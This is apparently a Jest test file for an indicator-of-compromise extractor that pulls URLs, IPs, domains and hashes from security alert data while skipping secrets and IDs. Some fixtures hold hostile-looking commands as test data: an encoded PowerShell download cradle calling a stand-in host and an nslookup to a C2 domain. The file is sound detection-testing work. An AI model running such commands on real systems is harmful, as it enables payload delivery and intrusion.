import { MAX_TEXT_BYTES } from '../../../nodes/shared/base/limits';
import { fc } from '../../support/seeded';
import { noise } from './arbitraries';
import { extractFromItem, HEX32, MD5, placesOf, SHA1, SHA256, valuesOf } from './extraction';
import { wrapped, WRAPPERS } from './mails';

const BAD = 'https://bad.example/a';
const places = async (item: unknown) => placesOf(await extractFromItem(item, Infinity));

test.each<[unknown, Record<string, string[]>]>([
	[
		{
			alert: { urls: [BAD, `see ${BAD} and ${BAD}`], count: 7, seen: null },
			rows: [[{ 'dst.ip': '192.0.2.7' }]],
		},
		{ [BAD]: ['alert.urls[0]', 'alert.urls[1]'], '192.0.2.7': ['rows[0][0].dst.ip'] },
	],
	[{ 'process.name': 'x', 'site.id': '7', 'app.kubernetes.io/name': 'y', 'k8s.io:80': 1 }, {}],
	[
		{ hits: { '192.0.2.7': 3, [MD5]: {} }, [BAD]: true },
		{ '192.0.2.7': ['hits.192.0.2.7'], [MD5]: [`hits.${MD5}`], [BAD]: [BAD] },
	],
	[{ user: 'j.green', cmd: '$wc.download($u)' }, {}],
	[
		{
			user: { name: 'j.green', email: 'j@corp.example' },
			TargetUserName: 'j.green',
			users: ['a.green', { name: 'b.green' }],
		},
		{ 'j@corp.example': ['user.email'] },
	],
	[
		{
			imphash: HEX32,
			tls: { ja3: { hash: HEX32 }, ja3s: HEX32 },
			aid: HEX32,
			id: SHA1,
			sample: { id: SHA256 },
			md5: '0'.repeat(32),
		},
		{ [SHA256]: ['sample.id'] },
	],
	[
		{ file: { name: 'invoice.zip' }, host: { name: 'bad.example' }, agent: { version: '8.1.2.3' } },
		{ 'bad.example': ['host.name'] },
	],
	[
		{
			messageId: '<abc@mx.corp.example>',
			references: ['<a@b.example>', BAD],
			$schema: 'https://schema.example/a',
		},
		{ [BAD]: ['references[1]'] },
	],
	[
		{ url: { full: 'https://bad.example/my file.exe' } },
		{ 'https://bad.example/my%20file.exe': ['url.full'] },
	],
	[{ url: `${BAD} was blocked` }, { [BAD]: ['url'] }],
	[{ query: '(3)bad(7)example(0)' }, { 'bad.example': ['query'] }],
	[{ link: WRAPPERS.cisco(BAD) }, { [WRAPPERS.cisco(BAD)]: ['link'], [BAD]: ['link'] }],
	[
		{ _files: { data: 'a.example' }, inner: { _files: 'b.example' } },
		{ 'b.example': ['inner._files'] },
	],
	[
		[
			{ name: 'api_key', value: HEX32 },
			{ Key: 'DeviceId', Value: HEX32 },
			{ name: 'Message-ID', value: '<abc@mx.corp.example>' },
			{ name: 'FileHash', value: MD5 },
			{ name: 'Squid-Key', type: 'sha1', value: SHA1 },
		],
		{ [MD5]: ['[3].value'], [SHA1]: ['[4].value'] },
	],
	[{ args: ['run', '--token', HEX32, '--check', MD5] }, { [MD5]: ['args[4]'] }],
	[{ path: `/callback?state=${HEX32}&code=${SHA1}` }, {}],
	[{ password: 'Summer.love', db: { secret: 'P@ss.word.example' }, log: 'pwd=Summer.love' }, {}],
	[{ body: 'Reset your password: bad.example' }, { 'bad.example': ['body'] }],
	[
		{ cmd: `powershell -nop -Enc ${Buffer.from(`iwr '${BAD}'`, 'utf16le').toString('base64')}` },
		{ [BAD]: ['cmd'] },
	],
	['bad.example', { 'bad.example': [] }],
	[null, {}],
])('%j', async (item, expected) => expect(await places(item)).toEqual(expected));

test.each([
	...['authorization', 'cookie', 'x-auth', 'x-webhook-key', 'x-hub-signature-256', 'traceparent'],
	...['key', 'passwd', 'ntlm_hash', 'passwordHash', 'clientSecret', 'tokens', 'cookies.theme'],
])('a value under %s is a secret', async (key) =>
	expect(await places({ [key]: [MD5, `a=${SHA256}`, HEX32.repeat(3)] })).toEqual({}),
);

test.each([
	...['customerIDString', 'device_id', 'aid', 'uuid', 'TENANTID', 'machineIds', 'idDevice'],
	...['Org Identifier', 'agent.id.value', 'profile_id', 'hashes.device_id'],
	...['HostGroups', 'urn', 'canonicalUser', 'crawl_vertex_ids.Sensor', 'dtHash', 'cert_chain_fps'],
])('a value under %s is an ID', async (key) =>
	expect(await places({ [key]: [MD5, SHA1, `ldt:${SHA256}:7`] })).toEqual({}),
);

test.each([
	[['NOTE'], ['b.example', 'd.example']],
	[[' alert.Rows.host '], ['a.example', 'c.example', 'd.example']],
	[
		['rows[0].host', 'host.name'],
		['a.example', 'c.example'],
	],
	[['host'], ['a.example', 'c.example']],
	[["$json['alert'].rows"], ['a.example', 'd.example']],
	[
		['', 'ote', '.*'],
		['a.example', 'b.example', 'c.example', 'd.example'],
	],
])('skipping %j leaves %j', async (skipFields, expected) => {
	const rows = [{ host: 'b.example', Note: { text: 'c.example' } }];
	const item = { note: 'a.example', alert: { rows }, 'host.name': 'd.example' };
	expect(valuesOf(await extractFromItem(item, Infinity, { skipFields }))).toEqual(expected);
});

test.each([
	'id_sha256',
	'sample_id',
	'hash',
	'sha256',
	'md5',
	'fileHash',
	'content_hash',
	'checksum',
	'signature.file',
	'alert.hash',
	'IcedID',
])('a value under %s is a hash', async (key) =>
	expect(await places({ [key]: SHA256 })).toEqual({ [SHA256]: [key] }),
);

test.each<[string, string, string[]]>([
	['alertDisplayName', 'C2 traffic to c2.example', ['c2.example']],
	['ImagePath', 'cmd /c nslookup c2.example', ['c2.example']],
	['file.path', '\\\\c2.example\\s\\a.exe', ['c2.example']],
	['file.path', '\\\\c2.onion', ['c2.onion']],
	['file.path', '\\\\c2.example\\s\\a.test', ['c2.example']],
	['file.path', 'C:\\a.test', []],
	['file.path', '/tmp/a.test', []],
	['displayName', ' Jürgen.green ', []],
])('%s rules out only the name that it is: %s', async (key, value, expected) =>
	expect(Object.keys(await places({ [key]: value }))).toEqual(expected),
);

test('the first 20 places are kept', async () => {
	const { occurrences } = await extractFromItem({ a: Array(30).fill(BAD) }, Infinity);
	expect(occurrences[0].foundIn).toEqual(Array.from({ length: 20 }, (_, at) => `a[${at}]`));
});

test('each address of a long list under one key has its side', async () => {
	const addresses = Array.from({ length: 60_000 }, (_, at) => `198.19.${at >> 8}.${at & 255}`);
	const { occurrences } = await extractFromItem({ dst_ip: addresses.join() }, Infinity);
	expect(occurrences.filter(({ indicator }) => indicator.side === 'destination')).toHaveLength(
		60_000,
	);
});

test('any depth is read, and a cycle once', async () => {
	const innermost: Record<string, unknown> = { host: 'bad.example' };
	let item: unknown = innermost;
	for (let depth = 0; depth < 30_000; depth++) item = depth % 2 ? [item] : { a: item };
	innermost.top = item;
	expect(valuesOf(await extractFromItem(item, Infinity))).toEqual(['bad.example']);
});

test('it stops at the limit, and reports a link wrapped too deep', async () => {
	const extraction = await extractFromItem([wrapped(BAD, 11), 'a.example', 'b.example'], 1);
	expect([valuesOf(extraction), extraction.failures.length]).toEqual([['a.example'], 1]);
});

test('objects that refer to each other, or that many share, are read once', async () => {
	const peers = Array.from({ length: 12 }, (_, at) => ({ host: `h${at}.example`, peers: [{}] }));
	for (const peer of peers) peer.peers = peers.filter((other) => other !== peer);
	let shared: unknown = peers;
	for (let depth = 0; depth < 60; depth++) shared = [shared, shared];
	expect(valuesOf(await extractFromItem(shared, Infinity))).toHaveLength(12);
});

test('the paths under a long key or a deep nesting are cut', async () => {
	const hosts = Array.from({ length: 6000 }, (_, at) => `h${at}.example`);
	const wide = { ['k'.repeat(500_000)]: { ...hosts } };
	const deep = hosts.reduce<unknown>((next, host) => ({ next, host }), null);
	for (const item of [wide, deep]) {
		const paths = Object.values(await places(item)).flat();
		expect(paths).toHaveLength(6000);
		expect(Math.max(...paths.map(({ length }) => length))).toBe(201);
		expect(paths[0]).toMatch(/^(k{200}|(next\.){40})…$/);
	}
});

const half = 'é'.repeat(MAX_TEXT_BYTES / 4);
const nearlyAll = [half, half.slice(500)];

test.each<[string, unknown]>([
	['text', [half, half, 'x']],
	['keys', { [half]: { [half]: 1 } }],
	['empty entries', [nearlyAll, new Array(2 ** 32 - 1)]],
	['objects', [nearlyAll, Array.from({ length: 200 }, () => ({}))]],
])('an item with too much in %s is refused by its limit', async (_, item) => {
	await expect(extractFromItem(item, 1)).rejects.toMatchObject({
		kind: 'input',
		message: expect.stringContaining('10 MB'),
	});
});

test('no item makes it throw', async () => {
	await fc.assert(
		fc.asyncProperty(fc.dictionary(noise, fc.oneof(noise, fc.jsonValue())), async (item) => {
			const values = valuesOf(await extractFromItem(item, Infinity));
			expect(values).toEqual([...new Set(values)]);
		}),
	);
});
